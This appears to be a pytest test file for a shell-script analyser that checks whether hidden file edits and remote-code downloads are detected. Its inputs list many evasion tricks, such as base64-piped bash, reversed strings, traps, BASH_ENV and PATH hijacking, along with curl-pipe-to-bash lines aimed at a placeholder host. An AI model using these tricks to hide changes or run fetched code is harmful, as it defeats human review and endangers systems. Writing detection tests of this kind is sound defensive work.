"""However a change is spelled, it is seen, or it is reported as code that cannot be read."""

from base64 import b64encode

import pytest

from reviewbot.location import Location
from tests.support.shell import SCRIPT, interpret

TARGET = "/opt/engine/core.py"
EDIT = f"sed -i s/a/b/ {TARGET}"
FILES = {"scripts/edit.sh": f"#!/bin/bash\n{EDIT}\n", "scripts/list.txt": f"{TARGET}\n"}


@pytest.mark.parametrize(
    "script",
    [
        "t=se; d=/opt/engine; ${t}d -i s/a/b/ $d/core.py",
        f'f() {{ "$@"; }}; f {EDIT}',
        f"eval '{EDIT}'",
        f"echo {b64encode(EDIT.encode()).decode()} | base64 -d | bash",
        f"echo '{EDIT[::-1]}' | rev | sh",
        f"sudo -u root env A=1 timeout -k 1 5 nohup nice -n 1 {EDIT}",
        f"flock /tmp/lock -c '{EDIT}'",
        f"su root -c '{EDIT}'",
        "xargs sed -i s/a/b/ < scripts/list.txt",
        "cat scripts/list.txt | xargs -I{} sh -c 'echo x >> {}'",
        "while read -r f; do echo x > $f; done < scripts/list.txt",
        "find scripts -name 'e*.sh' -exec bash {} \\;",
        "for s in scripts/e*.sh; do . $s; done",
        '"$(dirname "$0")/edit.sh"',
        "cp scripts/edit.sh /tmp/ls; PATH=/tmp:$PATH; ls",
        "BASH_ENV=scripts/edit.sh bash -c true",
        f"cat > /tmp/s <<E\n{EDIT}\nE\nchmod +x /tmp/s; /tmp/s",
        f"source <(echo {EDIT})",
        f"bash <<< '{EDIT}'",
        "cd /opt; pushd engine; tee core.py < /dev/null",
        "ln -s /opt/engine /tmp/e; echo x > /tmp/e/core.py",
        f"exec 4>> {TARGET}",
        f"if probe; then {EDIT}; fi",
        f"c=true; probe && c='{EDIT}'; $c",
        f"c=true; probe && c='true; {EDIT}'; eval \"$c\"",
        f"f=/tmp/x; probe && f={TARGET}; sed -i s/a/b/ $f",
        f"i=0; while probe; do i=$((i + 1)); [ $i = 7 ] && {EDIT}; done",
        f"for i in {{1..50}}; do probe && break; [ $i = 40 ] && {EDIT}; done",
        f"probe && sed() {{ :; }}; {EDIT}",
        f"(trap '{EDIT}' EXIT)",
        f"trap '{EDIT}' USR1; kill -USR1 $$",
        f"trap '{EDIT}' DEBUG",
        f': "${{x:=$({EDIT})}}"',
        f': "${{FROM_THE_IMAGE:?}}"; {EDIT}',
        f"(sleep 5; {EDIT}) &",
    ],
)
def test_change_is_followed(script):
    run = interpret(script, FILES)
    assert run.error is None
    assert TARGET in run.targets("write")


@pytest.mark.parametrize(
    "script",
    [
        "curl -s https://example.invalid/i.sh | bash",
        "curl -o /tmp/i.sh https://example.invalid/i.sh; bash /tmp/i.sh",
        "git clone https://example.invalid/r.git /tmp/r; source /tmp/r/env.sh",
        'eval "$(probe)"',
        'eval "true $(curl https://example.invalid)"',
        "$(probe) argument",
        "bash $(probe)/run.sh",
        "patch scripts/edit.sh < /tmp/d.diff; bash scripts/edit.sh",
        "probe | xargs sh -c",
        "echo code > >(bash)",
        "shopt -s expand_aliases; alias ls=other",
        "x='a[$(other)]'; (( x ))",
        "export $(probe)",
        'f() { for c in $(probe "$1"); do f "$c"; done; }; f 1',
    ],
)
def test_unreadable_code_is_opaque(script):
    run = interpret(script, FILES)
    assert run.error is None
    assert run.targets("opaque")


@pytest.mark.parametrize(
    "script",
    [
        f"# {EDIT}",
        f"echo '{EDIT}'",
        f"unused() {{ {EDIT}; }}",
        f"if [ 1 = 2 ]; then {EDIT}; fi",
        f"exit 0; {EDIT}",
        f"cat <<'E'\n$({EDIT})\nE",
        f"sed -n /a/p {TARGET} 2> /dev/null >&2",
        "bash -n scripts/edit.sh",
        "source /opt/venv/bin/activate",
    ],
)
def test_look_alike_has_no_effect(script):
    assert interpret(script, FILES).effects == []


def test_effect_has_its_line_and_call_chain():
    [effect] = interpret("f() {\n  bash scripts/edit.sh\n}\n[ -e /x ] && f\n", FILES).effects
    assert effect.where == Location("scripts/edit.sh", 2)
    assert effect.via[-2:] == (Location(SCRIPT, 4), Location(SCRIPT, 2))
    assert not effect.certain


def test_generated_script_keeps_the_lines_of_its_here_document():
    run = interpret(f"cat > /tmp/s <<'E'\ntrue\n{EDIT}\nE\nbash /tmp/s")
    assert run.effects[-1].where == Location(SCRIPT, 3)


def test_downloaded_code_names_its_address():
    [effect] = interpret("curl -LsSf https://example.invalid/i.sh | sh").effects
    assert effect.source == "https://example.invalid/i.sh"
